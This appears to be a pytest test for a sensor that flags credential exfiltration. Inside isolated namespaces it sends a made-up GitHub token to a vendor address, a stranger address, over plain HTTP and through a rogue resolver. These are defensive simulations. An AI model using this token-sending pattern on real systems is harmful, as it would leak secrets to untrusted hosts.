"""Names in a policy, against a resolver of our own in network and mount namespaces of our own."""

import subprocess
import sys

import pytest

from tests.sensor.rig import PYTHON, TIMEOUT, clean_environment, exec_command, file_of, verdicts
from tests.support.secrets import make_secret

pytestmark = pytest.mark.needs("root", "bcc", "unshare", "ip", "openssl", "curl")

TOKEN = make_secret("github-token", 9)
VENDOR, STRANGER = "192.0.2.1", "192.0.2.2"
WORLD = f"""
import contextlib, socket, ssl, subprocess, sys, threading
def resolve(sock, address):
    while True:
        query, asker = sock.recvfrom(512)
        question = query[12 : query.index(0, 12) + 5]
        answer = b"\\xc0\\x0c\\0\\1\\0\\1\\0\\0\\0\\x3c\\0\\4" + socket.inet_aton(address)
        count = question.endswith(b"\\0\\1\\0\\1")
        header = query[:2] + b"\\x81\\x80\\0\\1\\0%c\\0\\0\\0\\0" % count
        sock.sendto(header + question + answer * count, asker)
for resolver, address in (("127.0.0.1", "{VENDOR}"), ("127.0.0.2", "{STRANGER}")):
    sock = socket.socket(type=socket.SOCK_DGRAM)
    sock.bind((resolver, 53))
    threading.Thread(target=resolve, args=(sock, address), daemon=True).start()
def answer(listener):
    context = ssl.SSLContext(ssl.PROTOCOL_TLS_SERVER)
    context.load_cert_chain(sys.argv[1] + "/cert", sys.argv[1] + "/key")
    with contextlib.suppress(OSError), context.wrap_socket(listener.accept()[0], server_side=True) as sock:
        sock.sendall(sock.recv(4096)[:1])
with socket.create_server(("", 80)), socket.create_server(("", 443)) as listener:
    threading.Thread(target=answer, args=(listener,), daemon=True).start()
    subprocess.run(sys.argv[2:])
"""
CLIENT = """
import os, socket, ssl, sys
if sys.argv[3:]:
    asking = socket.socket(type=socket.SOCK_DGRAM)
    query = b"\\0\\7\\1\\0\\0\\1" + bytes(6) + b"\\3api\\6github\\3com\\0\\0\\1\\0\\1"
    asking.sendto(query, (sys.argv[3], 53))
    asking.recv(512)
token = os.environ['GITHUB_TOKEN']
request = f"GET / HTTP/1.1\\r\\nHost: api.github.com\\r\\nAuthorization: Bearer {token}\\r\\n\\r\\n"
sock = socket.create_connection((sys.argv[1], int(sys.argv[2])))
if sys.argv[2] == "443":
    sock = ssl._create_unverified_context().wrap_socket(sock, server_hostname="api.github.com")
sock.sendall(request.encode())
sock.recv(1)
"""


@pytest.mark.parametrize(
    ("arguments", "expected"),
    [
        pytest.param(["api.github.com", 443], [], id="resolved"),
        pytest.param(["api.github.com", 80], [("EXFIL", "prevented")], id="plain http"),
        pytest.param([VENDOR, 443], [], id="claimed and borne out"),
        pytest.param([STRANGER, 443], [("EXFIL", "prevented")], id="only claimed"),
        pytest.param([STRANGER, 443, "127.0.0.2"], [("EXFIL", "prevented")], id="by its own resolver"),
    ],
)
def test_a_credential_goes_to_its_vendor_only_at_the_vendors_address(tmp_path, private, arguments, expected):
    resolvers = file_of(tmp_path, "nameserver 127.0.0.1\n")
    prepare = (
        f"ip link set lo up && ip address add {VENDOR} dev lo && ip address add {STRANGER} dev lo && "
        f'mount --bind {resolvers} /etc/resolv.conf && exec "$@"'
    )
    inside = ["unshare", "--net", "--mount", "sh", "-c", prepare, "sh", sys.executable, "-c", WORLD, private]
    command = [
        *inside,
        *exec_command(tmp_path, "env", f"LD_LIBRARY_PATH={private}", PYTHON, "-Ic", CLIENT, *arguments),
    ]
    env = clean_environment(GITHUB_TOKEN=TOKEN)
    result = subprocess.run(command, env=env, capture_output=True, text=True, timeout=TIMEOUT)
    assert (verdicts(), "Traceback" in result.stderr) == (expected, False), result.stderr
